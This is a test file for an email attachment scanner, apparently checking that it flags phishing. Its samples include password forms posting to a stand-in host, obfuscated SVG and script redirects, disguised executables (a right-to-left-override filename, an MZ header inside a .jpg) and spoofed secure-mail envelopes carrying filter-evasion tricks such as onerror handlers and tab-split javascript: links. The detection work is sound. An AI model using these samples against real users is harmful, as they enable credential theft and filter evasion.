import assert from "node:assert/strict";
import { gzipSync } from "node:zlib";
import { test } from "vitest";
import { readMessage } from "../../src/mail/read-message.js";
import { loadPlugins } from "../../src/plugins/load-plugins.js";
import { zip } from "../support/containers.js";
import { attachment, htmlPart, mail, multipart, part, plainPart } from "../support/mime.js";

const PAGE = "https://evil.example/login";
/** Ordinary mail stands near -6 and is suspicious from 0. */
const [HARMLESS, FLAGS] = [3, 6.5];
const plugins = await loadPlugins({ timeLimit: 120_000 });

async function inspectPart(content, body = "See the attachment.") {
  const { message, reasons, unread } = await plugins.inspect(
    readMessage(mail(multipart("mixed", plainPart(body), content))),
  );
  return {
    text: message.documents.map(({ text }) => text).join("\n"),
    links: message.links.map((link) => `${link.foundIn} ${link.target}`),
    codes: [...reasons.map((reason) => reason.code), ...(unread ? ["attachment-not-read"] : [])],
    weight: reasons.reduce((sum, reason) => sum + reason.weight, 0),
  };
}
const inspect = (filename, content, body = undefined) => inspectPart(attachment(filename, content), body);

test("links are read from Word's fields, RTF and OpenDocument", async () => {
  for (const file of [
    zip({ "[Content_Types].xml": "", "word/document.xml": `<w:fldSimple w:instr="HYPERLINK &quot;${PAGE}&quot;"/>` }),
    zip({ "content.xml": `<text:a xlink:type="simple" xlink:href="${PAGE}">Go</text:a>` }),
    `{\\rtf1{\\field{\\*\\fldinst HYPERLINK "${PAGE}"}}}`,
  ]) {
    assert.deepEqual((await inspect("letter", file)).links, [`document ${PAGE}`]);
  }
});

test("a link in the other form of an invitation's description is read", async () => {
  for (const other of [PAGE, `data:text/html,${encodeURIComponent(`<a href="${PAGE}">Go</a>`)}`]) {
    const file = `BEGIN:VCALENDAR\r\nDESCRIPTION;ALTREP="${other}":Lunch\r\n`;
    assert.deepEqual((await inspect("a.ics", file)).links, [`calendar ${PAGE}`]);
  }
});

test("an invitation gives its words and links, and is no risk in itself", async () => {
  const lines = [
    "BEGIN:VCALENDAR",
    "TZURL:http://zones.example/x",
    "SUMMARY:Renew\\, now",
    'DESCRIPTION;ALTREP="cid:a":Go to\\nhttps://evil.exa',
    " mple/login\\nBye",
    'X-ALT-DESC:<a href="https://b.example/">Open</a>',
  ];
  const { text, links, weight } = await inspectPart(part("text/calendar", lines.join("\r\n")), "");
  assert.deepEqual(
    [text, links, weight],
    [`Renew, now\nGo to\n${PAGE}\nBye\nOpen`, [`calendar ${PAGE}`, "calendar https://b.example/"], 0],
  );
});

const FORM = `<html><form action="${PAGE}"><input type=PASSWORD></form>`;
const SVG_REDIRECT = `<?xml version="1.0"?><svg xmlns="http://www.w3.org/2000/svg"><script><![CDATA[if(1<2)window["loc"+"ation"].href=atob("${btoa(PAGE)}")]]></script></svg>`;
for (const [filename, content, expected] of [
  ["a.htm", FORM, "attachment-sign-in-form"],
  ["no-name", Buffer.from(`\ufeff${FORM}`, "utf16le"), "attachment-sign-in-form"],
  ["disguised-as-a-picture.html", `GIF89a${FORM}`, "attachment-sign-in-form"],
  ["a.zip", zip({ "inner.zip": zip({ "a.html": FORM }) }), "attachment-sign-in-form"],
  ["a.mht", `MIME-Version: 1.0\r\n${htmlPart(FORM)}`, "attachment-sign-in-form"],
  ["frame.html", `<iframe src="${PAGE}">`, "attachment-frame"],
  ["refresh.html", `<meta http-equiv=refresh content="0;url=${PAGE}">`, "attachment-redirect"],
  ["onload.html", `<body onload="location.replace('${PAGE}')">`, "attachment-redirect"],
  ["packed.html", `<script>document.write(atob('${btoa(FORM)}'))</script>`, "attachment-unpacks"],
  [
    "escaped.html",
    `<script>document.write(unescape('${Buffer.from(FORM).toString("hex").replace(/../g, "%$&")}'))</script>`,
    "attachment-unpacks",
  ],
  ["voicemail.svg", SVG_REDIRECT, "attachment-redirect"],
  ["voicemail.svgz", gzipSync(SVG_REDIRECT), "attachment-redirect"],
]) {
  test(`${filename} is reported as ${expected}, with its link`, async () => {
    const { codes, links, weight } = await inspect(filename, content);
    assert.ok(codes.includes(expected) && weight >= FLAGS, String(codes));
    assert.ok(
      links.some((link) => link.endsWith(PAGE)),
      String(links),
    );
  });
}

test("a page that calls itself inline is still looked into", async () => {
  assert.deepEqual((await inspectPart(part('text/html; name="a.html"', FORM))).codes, ["attachment-sign-in-form"]);
});

for (const [filename, content] of [
  ["setup.EXE. ", "x"],
  ["invoice.pdf.js", "x"],
  ["invoice\u202efdp.scr", "x"],
  ["order.iso", "x"],
  ["holiday.jpg", Buffer.concat([Buffer.from("MZ"), Buffer.alloc(200)])],
  ["order.zip", zip({ "order.js": "x" })],
  ["order.dat", zip({ "[Content_Types].xml": "", "order.lnk": "x" })],
]) {
  test(`${JSON.stringify(filename)} is a risky file`, async () => {
    const { codes, weight } = await inspect(filename, content);
    assert.deepEqual([codes[0], weight >= FLAGS], ["risky-attachment", true]);
  });
}

for (const [filename, content] of [
  ["photos.zip", zip({ "a.jpg": "x", "notes.txt": "x" })],
  [
    "project.zip",
    zip(Object.fromEntries([..."abcdefghi"].map((name) => [`${name}.js`, "x"]).concat([["build.bat", "x"]]))),
  ],
  ["budget.xlsm", zip({ "[Content_Types].xml": "", "xl/vbaProject.bin": "x" })],
  ["report.html", `<p>${"All tests passed. ".repeat(60)}</p><script>location.href = "#top"</script>`],
  [
    "logo.svg",
    '<svg xmlns="http://www.w3.org/2000/svg" width="40" height="40"><metadata>made with a drawing program</metadata><rect width="9" height="9"/></svg>',
  ],
  ["google.com!example.org!1!2.xml.gz", gzipSync("<feedback/>")],
]) {
  test(`${filename} stays clean`, async () => assert.ok((await inspect(filename, content)).weight <= HARMLESS));
}

test("an Office file gives its links", async () => {
  const rels = `<Relationships><Relationship Type="http://schemas.example/x" Target="${PAGE}" TargetMode="External"/></Relationships>`;
  const { links, weight } = await inspect(
    "a.docx",
    zip({ "[Content_Types].xml": "", "word/_rels/document.xml.rels": rels }),
  );
  assert.deepEqual([links, weight], [[`document ${PAGE}`], 0]);
});

const ENVELOPE = '<form method=post action="https://res.cisco.com/open"><input type=password name=key>';
const asksToSignIn = async (page, senderIsAuthenticated = true) => {
  const raw = mail(multipart("mixed", plainPart("A secure message."), attachment("securedoc.html", page)));
  const { reasons } = await plugins.inspect(readMessage(raw), { senderIsAuthenticated });
  return reasons.some(({ code }) => code === "attachment-sign-in-form");
};

test("a secure-mail envelope passes, but only from an authenticated sender", async () => {
  assert.deepEqual([await asksToSignIn(ENVELOPE), await asksToSignIn(ENVELOPE, false)], [false, true]);
});

test("a page that poses as such an envelope, and can send the password elsewhere, does not", async () => {
  for (const page of [
    ...["res.cisco.com.evil.example", "res.cisco.com@evil.example", "notzixmail.net", "res.cisco.com:8443"].map(
      (host) => ENVELOPE.replace("res.cisco.com", host),
    ),
    ENVELOPE.replace("https", "http"),
    ENVELOPE.replace("/open", `/open?next=${encodeURIComponent(PAGE)}`),
    `<form action="${PAGE}">${ENVELOPE}`,
    `${ENVELOPE}</form><form><input type=password></form>`,
    `${ENVELOPE}<button formaction="${PAGE}">Open</button>`,
    `${ENVELOPE}<script>document.forms[0].action = name</script>`,
    `${ENVELOPE}<script src="//evil.example/a.js"></script>`,
    `${ENVELOPE}<img src=x oNeRRor="steal()">`,
    `${ENVELOPE}<a href="java&#9;script:steal()">Open</a>`,
    `${ENVELOPE}<iframe srcdoc="x"></iframe>`,
    `${ENVELOPE}<svg><style><img src=x onerror=steal()></style>`,
  ]) {
    assert.ok(await asksToSignIn(page), page);
  }
});

test("a table of 50,000 rows is read without a warning, and a form at its end is found", async () => {
  const table = `<table>${`<tr class="a">${"<td>1</td>".repeat(15)}</tr>`.repeat(50_000)}</table>`;
  const { reasons, unread } = await plugins.inspect(readMessage(mail(attachment("a.html", table + FORM))));
  assert.deepEqual([reasons.map(({ code }) => code), unread?.warns ?? false], [["attachment-sign-in-form"], false]);
});
